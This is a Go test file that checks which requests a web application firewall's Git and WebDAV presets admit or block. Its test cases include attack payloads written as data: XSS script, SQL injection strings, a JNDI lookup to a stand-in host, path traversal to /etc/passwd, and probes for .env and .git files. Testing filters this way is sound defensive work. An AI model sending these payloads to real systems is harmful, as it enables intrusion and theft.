package main

import (
	"fmt"
	"strings"
	"testing"
)

// test/security.test.ts has the real clients. These are the edges of what each preset admits.
func TestAWAFPresetAdmitsItsProtocolAndNoAttack(t *testing.T) {
	t.Parallel()
	p := startReadOnly(t)
	p.apply(
		site("ns/plain", "plain.test", waf(nil), text("ok")),
		site("ns/git", "git.test", waf(object{"presets": []string{"Git"}}), text("ok")),
		site("ns/dav", "dav.test", waf(object{"presets": []string{"WebDAV"}}), text("ok")),
	)
	const fetching, gzip = "Content-Type: application/x-git-upload-pack-request", "Content-Encoding: gzip"
	const xml, script = "Content-Type: text/xml", "%3Cscript%3Ealert(1)%3C/script%3E"
	for _, c := range []struct {
		// admittedAt is the one host that admits the request, if any does.
		admittedAt, request, body string
		headers                   []string
	}{
		{"git", "GET /team/app.git/info/refs?service=git-upload-pack", "", nil},
		{"git", "GET /caf%C3%A9.git/info/refs?service=git-receive-pack", "", nil},
		{"git", "POST /team/app.git/git-upload-pack", "0000", []string{fetching}},
		{"git", "POST /team/app/git-upload-pack", "\x1f\x8b", []string{fetching, gzip}},
		{"git", "POST /app.git/info/lfs/objects/batch", `{"operation":"download"}`, []string{"Content-Type: application/vnd.git-lfs+json"}},
		{"", "GET /.git/info/refs?service=git-upload-pack", "", nil},
		{"", "GET /app/%2F.git/info/refs?service=git-upload-pack", "", nil},
		{"", "GET /.git/config/app.git/info/refs?service=git-upload-pack", "", nil},
		{"", "GET /app.git/config", "", nil},
		{"", "GET /app.git/info/refs?service=git-upload-pack&q=" + injection, "", nil},
		{"", "GET /" + script + "/app.git/info/refs?service=git-upload-pack", "", nil},
		{"", "POST /app.git/git-upload-pack?q=" + injection, "0000", []string{fetching}},
		{"", "POST /app.git/git-upload-pack", `{"q":"1' OR '1'='1"}`, []string{fetching}},
		{"", "POST /app.git/git-upload-pack", "0000", []string{fetching, "Cookie: q=" + injection}},
		{"", "POST /app.git/git-upload-pack", "0000", []string{fetching, "X-HTTP-Method-Override: PUT"}},
		{"", "POST /app/git-upload-pack", "\x1f\x8b", []string{"Content-Type: image/png", gzip}},
		{"", "POST /login", "\x1f\x8b", []string{fetching, gzip}},

		{"dav", "PUT /backup.sql", "DROP TABLE users;", []string{"Content-Type: application/sql"}},
		{"dav", "GET /dumps/backup.sql.gz", "", nil},
		{"dav", "DELETE /notes.txt~", "", nil},
		{"dav", "PROPFIND /", `<propfind xmlns="DAV:"><allprop/></propfind>`, []string{xml, "Depth: 1"}},
		{"dav", "PUT /notes.txt", "x", []string{"If: (<opaquelocktoken:e71d4fae-5dec-22d6-fea5-00a0c91e6be4>)"}},
		{"dav", "UNLOCK /notes.txt", "", []string{"Lock-Token: <opaquelocktoken:e71d4fae-5dec-22d6-fea5-00a0c91e6be4>"}},
		{"", "PROPFIND /?q=" + injection, "", nil},
		{"", "PROPFIND /", `<q>1' OR '1'='1</q>`, []string{xml}},
		{"", "PROPFIND /.env", "", nil},
		{"", "GET /.git/backup.sql.gz", "", nil},
		{"", "PUT /api/users", `{"q":"1' OR '1'='1"}`, []string{"Content-Type: application/json"}},
		{"", "PUT /notes.txt", "x", []string{"If: ${jndi:ldap://other.test/a}"}},
		{"", "PUT /notes.txt", "\x1f\x8b", []string{gzip}},
		{"", "MOVE /notes.txt", "", []string{"Destination: /a/../../etc/passwd"}},
		{"", "POST /run.sh", "x", nil},
		{"", "TRACK /", "", nil},
	} {
		for _, host := range []string{"plain", "git", "dav"} {
			lines := append([]string{c.request + " HTTP/1.1", "Host: " + host + ".test", fmt.Sprint("Content-Length: ", len(c.body))}, c.headers...)
			answer := p.exchange("127.0.0.1", strings.Join(lines, "\r\n")+"\r\n\r\n"+c.body)
			if want := map[bool]int{true: 200, false: 403}[host == c.admittedAt]; answer.StatusCode != want {
				t.Errorf("%s %v at %s got %d", c.request, c.headers, host, answer.StatusCode)
			}
		}
	}
	equal(t, len(p.try(site("ns/bad", "bad.test", waf(object{"presets": []string{"Other"}}), text("ok")))), 1)
}
